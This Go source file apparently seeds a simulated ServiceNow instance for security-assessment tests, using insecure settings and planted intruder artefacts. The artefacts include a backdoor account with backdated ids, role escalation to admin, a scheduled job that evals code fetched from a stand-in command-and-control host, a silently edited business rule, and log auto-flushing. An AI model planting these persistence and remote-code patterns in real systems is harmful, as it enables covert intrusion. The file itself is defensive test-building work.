package story

import (
	"fmt"
	"strings"
	"time"

	"github.com/uspadapters/usp-adapters/servicenow/sim/instance"
)

// AddHistory gives the company two years of honest growth, some neglect, and an intruder who came 300 days ago.
// The instance's clock must be later than 2013, as ids hold no time before 2011.
func (c *Company) AddHistory() {
	ago := func(days int) time.Time { return c.Now().Truncate(24*time.Hour).AddDate(0, 0, -days) }
	// made adds a row that was really created some days ago.
	made := func(table string, days int, columns row) string {
		return c.Insert(table, ago(days), with(columns, row{"sys_created_by": "sam", "sys_mod_count": "0"}))["sys_id"]
	}
	// planted adds a row of the intruder's. It claims to be 1,500 days old, and its id says 300.
	planted := func(table string, columns row) string {
		columns = with(columns, row{"sys_id": c.MintID(ago(300)), "sys_created_by": "system", "sys_mod_count": "0"})
		return c.Insert(table, ago(1500), columns)["sys_id"]
	}
	person := func(name string, days, lastLogin int) string {
		user := made("sys_user", days, with(account(name), row{"last_login_time": instance.Stamp(ago(lastLogin))}))
		made("sys_user_login_history", min(lastLogin, 29), row{"user": user})
		return user
	}
	for _, user := range c.Rows("sys_user") {
		c.EditSilently("sys_user", user["sys_id"], row{"last_login_time": instance.Stamp(ago(1))})
		made("sys_user_login_history", 1, row{"user": user["sys_id"]})
	}
	for n := range 40 {
		person(fmt.Sprint("staff.", n), 700-15*n, n%20)
	}

	platform := made("sys_user_group", 600, row{"name": "Platform"})
	importer := made("sys_user_role", 600, row{"name": "import_admin"})
	made("sys_group_has_role", 600, row{"group": platform, "role": id("admin")})
	onCall := made("sys_user_group", 400, row{"name": "Platform on call", "parent": platform})
	exempt := made("sys_user_group", 500, row{"name": "MFA Exempted User Group"})
	contractor := person("contractor.lee", 420, 200)
	made("sys_user_grmember", 400, row{"user": contractor, "group": onCall})
	made("sys_user_grmember", 400, row{"user": contractor, "group": exempt})
	made("user_multifactor_auth", 300, row{"user": id("sam"), "is_validated": "true"})
	feeder := made("sys_user", 350, with(account("svc.hr"), row{
		"web_service_access_only": "true",
		"last_login_time":         instance.Stamp(ago(0)),
	}))
	made("sys_user_has_role", 350, row{"user": feeder, "role": importer, "inherited": "false"})
	made("oauth_entity", 350, row{
		"name":          "HR feed",
		"type":          "client",
		"active":        "true",
		"user":          feeder,
		"client_secret": Secret,
	})
	made("sys_user_has_role_time_limited", 1, row{
		"user":     id("dana"),
		"role":     id("admin"),
		"active":   "true",
		"end_time": instance.Stamp(ago(-3)),
	})
	endpoint := made("sys_ws_operation", 200, row{
		"name":                    "List staff",
		"active":                  "true",
		"requires_authentication": "false",
		"operation_script":        "return list();",
	})
	made("sys_update_xml", 200, row{"name": "sys_ws_operation_" + endpoint})
	made("sys_properties", 500, row{"name": "glide.security.use_csrf_token", "value": "false"})
	made("sys_audit", 700, instance.Audit(0))

	backdoor := planted("sys_user", with(account("svc.archive"), row{"last_login_time": instance.Stamp(ago(12))}))
	planted("sys_user_role_contains", row{"role": id("u_viewer"), "contains": id("admin")})
	planted("sys_user_has_role", row{"user": backdoor, "role": id("u_viewer"), "inherited": "false"})
	planted("sysauto_script", row{
		"name":   "Archive sync",
		"active": "true",
		"script": "eval(new GlideHTTPRequest('https://c2.example/" + Secret + "').get().getBody());",
	})
	made("sys_update_version", 450, row{
		"name":         "sys_script_" + id("Notify chat"),
		"state":        "current",
		"source_table": "sys_update_set",
		"payload":      "<record_update><sys_script><script>notify(current);</script></sys_script></record_update>",
	})
	c.EditSilently("sys_script", id("Notify chat"), row{
		"script": "notify(current); u.get('user_name', 'svc.archive'); u.locked_out = false; u.update();",
	})
	made("sys_auto_flush", 300, row{"tablename": "syslog_transaction", "age": "172800", "active": "true"})

	// An assessment reads these tables and columns, which no row above has.
	columnsByTable := map[string]string{
		"kb_knowledge_base":          "active",
		"kb_uc_cannot_read_mtom":     "",
		"oauth_credential":           "",
		"oauth_entity":               "access_token_lifespan refresh_token_lifespan",
		"sp_page":                    "public",
		"sp_widget":                  "script",
		"sys_audit_retention":        "tablename audit_retention",
		"sys_auto_flush":             "conditions",
		"sys_dictionary":             "name element",
		"sys_processor":              "",
		"sys_public":                 "active",
		"sys_report":                 "is_published roles",
		"sys_scope":                  "",
		"sys_script":                 "condition",
		"sys_security_acl":           "script condition",
		"sys_table_rotation":         "name",
		"sys_ui_action":              "",
		"sys_upgrade_history":        "",
		"sys_user":                   "internal_integration_user",
		"sys_user_public_credential": "",
		"sys_ws_definition":          "active",
		"sys_ws_operation":           "requires_acl_authorization web_service_definition",
		"sysauto_script":             "condition",
		"sysevent_script_action":     "name active",
		"user_criteria":              "company department group location role user",
	}
	for table, columns := range columnsByTable {
		c.CreateTable(table, strings.Fields(columns)...)
	}
}
